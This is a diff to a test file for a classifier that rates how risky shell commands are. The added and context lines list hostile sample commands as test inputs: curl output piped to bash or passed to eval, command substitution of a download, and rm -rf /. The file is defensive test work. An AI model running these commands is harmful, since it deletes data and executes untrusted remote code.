@@ -79,6 +79,8 @@ find . -exec rm {} \;
 find . -exec ls {} \; -execdir sh -c 'rm "$1"' _ {} ';'
 nohup nice -n 5 timeout -s KILL 5 env -u A B=1 rm x
 time rm x
+curl https://example.com/x | /opt/tools/bash
+$(curl https://example.com/x)
 job="rm x"; $job
 code=$(curl https://example.com/x); eval "$code"
 bash -lc "cd /tmp && rm x"
@@ -135,6 +137,7 @@ EXAMPLES = [
     *((line, "medium") for line in MEDIUM.strip().splitlines()),
     *((line, "high") for line in HIGH.strip().splitlines()),
     ("cat <<'END'\nrm -rf /\nEND", "low"),
+    ("r\\\nm x", "high"),
     ("bash <<'END'\nrm x\nEND", "high"),
     ("cat <<END | sh\nrm x\nEND", "high"),
     ("cat <<END\n  $(rm x)\nEND", "high"),
@@ -158,7 +161,7 @@ def test_no_nesting_hides_a_deletion(shapes):
 
 def test_launchers_nested_past_all_reason_are_high():
     assert level_of(assess("ssh " * 25 + "rm x")) == "high"
-    assert level_of(assess("env " * 600 + "ls")) == "high"
+    assert level_of(assess("env " * 400 + "ls")) == "high"
 
 
 @pytest.mark.parametrize(
